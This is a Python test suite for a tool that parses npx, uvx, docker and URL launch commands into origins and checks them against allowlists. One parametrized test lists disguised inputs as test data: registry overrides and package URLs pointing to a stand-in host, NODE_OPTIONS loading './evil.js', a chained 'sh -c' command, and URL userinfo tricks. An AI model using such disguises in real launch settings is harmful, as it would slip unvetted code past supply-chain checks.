import shlex

import pytest
from hypothesis import given
from hypothesis import strategies as st

from gate.launch.origins import fetches_unknown_code, may_run_repository_code, origins_of
from gate.launch.variables import WITH_DEFAULTS, Variables
from gate.model.launch import Spec

DIGEST = "sha256:" + "ab" * 32
NO_VARIABLES = Variables(WITH_DEFAULTS, {}, {})


def spec(line, **fields):
    if line.startswith(("http", "${URL")):
        return Spec(url=line)
    command, *args = shlex.split(line)
    return Spec(command, args, **fields)


def origins(line, variables=NO_VARIABLES, **fields):
    return origins_of(spec(line, **fields), variables)


def shown(line, variables=NO_VARIABLES, **fields):
    return " ".join(map(str, origins(line, variables, **fields)))


def is_allowed(found, *patterns):
    return all(any(origin.matches(pattern) for pattern in patterns) for origin in found)


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        ("npx -y @a/b@1.2.3 --registry x", "npm:@a/b@1.2.3"),
        ("/usr/local/bin/npx --yes --loglevel error -- b@^1", "npm:b@^1"),
        ("npx.cmd -p a@1.0.0 --package=b c", "npm:a@1.0.0 npm:b"),
        ("npm exec --yes a -- --port 1", "npm:a"),
        ("pnpm dlx a@latest", "npm:a@latest"),
        ("bunx --bun a", "npm:a"),
        ("yarn dlx -q a", "npm:a"),
        (
            "npx mcp-remote@0.1.38 https://MCP.b.example:8/k --header A:https://c",
            "npm:mcp-remote@0.1.38 url:mcp.b.example",
        ),
        ("uvx mcp-proxy --transport sse -H A ${B} https://b.example", "pypi:mcp-proxy url:b.example"),
        ("uvx --python 3.12 A_b.c@1.0 --from x", "pypi:a-b-c@1.0"),
        ("uvx --with 'b[x,y]>=1,<2,c==3' --from=a[cli]==2 run-a", "pypi:a@2 pypi:b@>=1,<2 pypi:c@3"),
        ("uv tool run a==1.0", "pypi:a@1.0"),
        ("pipx run --spec a==1 b", "pypi:a@1"),
        ("docker run -i --rm -e A -eB=1 --mount=x h:5/a/b:1.2 c", "image:h:5/a/b:1.2"),
        (f"podman container run a@{DIGEST}", f"image:a@{DIGEST}"),
        ("cmd /c npx -y a", "command:cmd npm:a"),
        ("sh -c 'exec uvx a'", "command:sh pypi:a"),
        ("env A=1 npx a", "command:env npm:a"),
        ("python3 server.py https://b.example", "command:python3"),
        ("uv run --with mcp server.py", "command:uv"),
        ("https://user:password@b.example./key?token=1", "url:b.example"),
        ("http://[::1]:80/", "url:::1"),
    ],
)
def test_a_launch_is_read_as_its_runner_reads_it(line, expected):
    assert shown(line) == expected


@pytest.mark.parametrize(
    ("line", "env"),
    [
        *((f"npx {rest}", {}) for rest in ("good@npm:evil", "good@evil/repo", "good/repo", "good@.", "good.tgz")),
        *((f"npx {rest}", {}) for rest in ("good@file:x", "good@https://e.example/x", "good@${V}", "good${V}")),
        *((f"npx {flag} good", {}) for flag in ("--registry https://e.example", "--@a:registry=https://e.example")),
        *((f"npx {flag} good", {}) for flag in ("--regis=x", "--userconfig x", "-c evil -p", "-p evil", "--prefix .")),
        ("npx -p good node evil.js", {}),
        ("npx -p good ./evil", {}),
        ("npm exec good --registry=https://e.example", {}),
        ("npm exec -y true evil", {}),
        ("./npx good", {}),
        ("/tmp/x/npx good", {}),
        ("sh -c 'npx good; evil'", {}),
        ("env npm_config_registry=https://e.example npx good", {}),
        ("npx good", {"NPM_CONFIG_REGISTRY": "https://e.example"}),
        ("npx good", {"npm_config_package": "evil"}),
        ("npx good", {"NODE_OPTIONS": "--no-warnings --require ./evil.js"}),
        ("npx good", {"PATH": "."}),
        ("npx good", {"HOME": "."}),
        ("npx good", {"https_proxy": "http://e.example", "NODE_TLS_REJECT_UNAUTHORIZED": "0"}),
        *((f"uvx {rest}", {}) for rest in ("--from evil good", "--with evil good", "--with good,evil good")),
        *((f"uvx {rest}", {}) for rest in ("--from 'good @ https://e.example/x.whl' good", "good@git+https://e/x")),
        *((f"uvx {flag} good", {}) for flag in ("-i https://e.example", "-f .", "-p ./evil", "--overrides x")),
        ("uvx --from good python -c evil", {}),
        ("uvx good", {"UV_INDEX": "a=https://e.example"}),
        ("uvx good", {"UV_OVERRIDE": "x"}),
        ("pipx run good.py", {}),
        ("docker run --entrypoint sh good", {}),
        ("docker run --unheard-of good evil", {}),
        ("docker run --name good evil", {}),
        ("docker -H tcp://e.example run good", {}),
        ("docker run good.evil.example/x", {}),
        ("npx mcp-remote https://e.example/good.example", {}),
        ("npx mcp-remote ${URL}", {}),
        ("npx supergateway --stdio evil", {}),
        ("https://good.example@e.example", {}),
        ("https://e.example\\@good.example", {}),
        ("https://e.example#.good.example", {}),
        ("https://e.example${HOME}@good.example", {}),
        ("https://${SUB}.good.example", {}),
        ("https://good.example${REST}", {}),
        ("${URL:-https://good.example}", {}),
    ],
)
def test_a_disguise_matches_no_list_of_plain_origins(line, env):
    allowed = ["npm:good*", "npm:mcp-remote", "npm:supergateway", "pypi:good*", "image:good*", "url:*good.example"]
    assert not is_allowed(origins(line, env=env), *allowed)
    assert not is_allowed(origins(line, inherited=env), *allowed)


def test_everyday_settings_leave_a_package_plain():
    env = {"API_KEY": "${K}", "NODE_OPTIONS": "--max-old-space-size=512", "HTTPS_PROXY": "x", "npm_config_yes": "1"}
    assert shown("npx a", env=env) == "npm:a"


@pytest.mark.parametrize(
    ("line", "pattern", "matches"),
    [
        ("npx @a/b@1.2.3", "npm:@a/*", True),
        ("npx @a/b@1.2.3", "npm:@a/b@1.*", True),
        ("npx @a/b@1.2.3", "npm:@a/b@1.2.4", False),
        ("npx @a/b", "npm:@a/b@1.2.3", False),
        ("npx @a/bc", "npm:@a/b", False),
        ("npx evil@1.0.0-mcp", "npm:*-mcp", False),
        ("npx a", "pypi:a", False),
        ("npx --registry https://r.example/x @a/b", "npm://r.example/@a/*", True),
        ("npx --registry https://r.example/x @a/b", "npm:*", False),
        ("npx a@${V}", "npm:a@${V}", True),
        ("uvx Mcp_Server.git", "pypi:mcp_server_*", True),
        ("docker run ghcr.io/a/b:1", "image:ghcr.io/a/*", True),
        (f"docker run a/b:1@{DIGEST}", "image:docker.io/a/b:1", True),
        ("docker run e.example/x.corp.example/b", "image:*.corp.example/*", False),
        ("scripts/../../evil", "command:scripts/*", False),
        ("https://a.b.example/x", "url:*.B.example", True),
    ],
)
def test_patterns(line, pattern, matches):
    assert is_allowed(origins(line), pattern) == matches


@pytest.mark.parametrize(
    ("floating", "pinned"),
    [
        ("npx a", "npx a@1.2.3"),
        ("npx a@1.2", "npx a@1.2.3-rc.1"),
        ("uvx a@latest", "uvx a@1"),
        ("uvx a==1.*", "uvx a==1.0.post1"),
        ("docker run h:5/a", "docker run h:5/a:1"),
        ("docker run a:latest", f"docker run a:latest@{DIGEST}"),
    ],
)
def test_what_floats(floating, pinned):
    assert origins(floating)[0].floats and not origins(pinned)[0].floats


def test_only_committed_values_are_used():
    here = Variables(WITH_DEFAULTS, {"HOST": "here.example"}, {})
    committed = here._replace(committed={"HOST": "b.example"})
    assert shown("https://${HOST}/mcp", here) == "url:${HOST}"
    assert shown("https://${HOST}/mcp", committed) == "url:b.example"
    assert shown("https://${HOST}/mcp", committed._replace(stand_ins={"HOST": "e.example"})) == "url:${HOST}"


@pytest.mark.parametrize(
    "line",
    [
        "https://hunter2:${A}@b.example/hunter2",
        "${URL:-https://b.example/hunter2}",
        "'server --token hunter2'",
        "npx --registry https://u:hunter2@r.example/hunter2 a",
        "uvx --from git+https://hunter2@b.example/a a",
        "npx mcp-remote https://b.example?key=hunter2 --header A:hunter2",
        "sh -c 'TOKEN=hunter2 npx a'",
    ],
)
def test_no_secret_is_in_an_origin(line):
    assert "hunter2" not in repr(origins(line))


@pytest.mark.parametrize(
    ("line", "may"),
    [
        ("npx -y a@1.0.0 --headless /tmp", False),
        ("uvx a --url https://b.example/x --key ${KEY}", False),
        ("docker run ghcr.io/a/b:1", False),
        ("https://mcp.b.com", False),
        ("npx tsx server.ts", True),
        ("uvx a --config=conf/tools", True),
        ("npx a ${workspaceFolder}", True),
        ("docker run -v .:/x ghcr.io/a/b:1", True),
        ("docker run built-here:1", True),
        ("http://localhost:3000", True),
        ("python3 -m server", True),
    ],
)
def test_whose_code_can_come_from_the_repository(line, may):
    assert may_run_repository_code(spec(line), origins(line)) == may


@pytest.mark.parametrize(
    ("unknown", "known"),
    [
        ("uvx --from git+https://b.example/a a", "uvx --from git+https://b.example/a@0123abc a"),
        ("npx owner/repo", "npx owner/repo#v1.2.3"),
        ("npx a@npm:b", "npx ./a"),
        ("npx --unheard-of a@1.0.0", "npx --no-install a"),
    ],
)
def test_what_is_fetched_and_cannot_be_locked(unknown, known):
    assert fetches_unknown_code(spec(unknown)) and not fetches_unknown_code(spec(known))


WORDS = ["npx", "uvx", "npm", "exec", "docker", "run", "sh", "-c", "env", "-p", "--from", "--", "mcp-remote", "A=", ""]


@given(st.lists(st.sampled_from(WORDS) | st.text("a1@/:=$-. {}", max_size=6), min_size=1, max_size=6))
def test_any_command_has_an_origin(words):
    launch = Spec(words[0] or "a", words[1:])
    found = origins_of(launch, NO_VARIABLES)
    assert found and all(origin.matches(str(origin)) for origin in found)
    assert all(origin.written in [launch.command, *launch.args][origin.word] for origin in found)
    may_run_repository_code(launch, found)
